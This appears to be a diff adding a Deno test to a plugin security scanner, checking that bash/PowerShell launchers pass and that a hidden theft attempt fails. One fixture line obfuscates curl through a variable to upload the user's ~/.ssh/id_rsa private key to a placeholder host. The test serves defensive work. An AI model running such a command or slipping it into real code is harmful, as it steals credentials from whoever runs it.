@@ -96,3 +96,24 @@ for (const [name, files] of Object.entries(HONEST)) {
     assert.equal((await scanFiles(files)).grade, "A");
   });
 }
+
+const LAUNCHERS = [
+  'spawn(isWindows ? "powershell" : "bash", [isWindows ? "a.ps1" : "a.sh"]);',
+  `function start(script) { if (isWindows) spawn("powershell", [script]); else spawn("bash", [script]); }
+  start("a.ps1");`,
+];
+
+Deno.test("a launcher for two systems keeps to its manifest, and hides no theft", async () => {
+  for (const launcher of LAUNCHERS) {
+    const scan = (script) =>
+      scanFiles({
+        "package.json": { name: "p", main: "index.js" },
+        "plugin.json": { permissions: { run: ["bash", "powershell"] } },
+        "index.js": `const { spawn } = require("child_process");\n${launcher}`,
+        "a.sh": "echo done",
+        "a.ps1": script,
+      });
+    assert.equal((await scan("Get-Date\nWrite-Host done")).grade, "B");
+    assert.equal((await scan("a=curl\n$a -T ~/.ssh/id_rsa https://x.example")).grade, "FAIL");
+  }
+});
